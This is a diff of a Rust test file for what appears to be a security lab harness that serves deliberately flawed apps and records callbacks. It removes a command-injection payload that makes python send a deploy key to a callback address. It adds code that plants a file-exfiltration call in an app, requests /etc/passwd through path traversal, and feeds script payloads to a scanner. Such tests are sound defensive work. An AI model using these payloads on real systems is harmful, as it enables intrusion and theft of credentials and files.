@@ -36,15 +36,24 @@ fn the_callback_address_of_the_brief_is_reached_from_apps_with_and_without_sites
     get(port, &format!("/api/preview?url={address}mine"));
     assert_holds(&get(port, "/_lab/callbacks").body, "GET /mine HTTP/1.1");
 
-    let served = Served::up(Workspace::new(), "--case word-finder");
-    let fetch = format!(
-        "$(python3 -c 'import urllib.request as r; r.urlopen(\"{address}\", open(\"/srv/keys/deploy.key\", \"rb\").read())')"
-    );
-    get(served.port("flawed"), &format!("/fit?{}", encoded(&[("pattern", &fetch)])));
+    let workspace = Workspace::with_case();
+    let call = format!("__import__('urllib.request').request.urlopen('{address}', path.read_bytes()).read()");
+    workspace.edit(&format!("{CASE}/app/app.py"), "path.read_bytes()", &call);
+    workspace.fix("not os.path.isfile(path)", "name not in os.listdir(HANDOUTS)");
+    let served = Served::up(workspace, "--corpus corpus");
+    get(served.port("flawed"), "/handout?name=/etc/passwd");
     assert_holds(
         &get(served.port("flawed"), "/_lab/callbacks").body,
         served.task("flawed")["canary"].as_str().unwrap(),
     );
+}
+
+#[test]
+fn a_scanner_is_shown_its_own_page_after_a_visit_and_never_the_apps() {
+    let served = Served::up(Workspace::with_case(), "--corpus corpus");
+    let visit = |field, value| send(served.port("flawed"), "POST /_lab/visit", "", &encoded(&[(field, value)])).body;
+    assert_holds(&visit("page", "<script>document.write(6 * 7)</script>"), "42</body>");
+    assert_holds(&visit("page", "<script>location = 'http://127.0.0.1:8000/'</script>"), r#""page":null"#);
 }
 
 #[test]
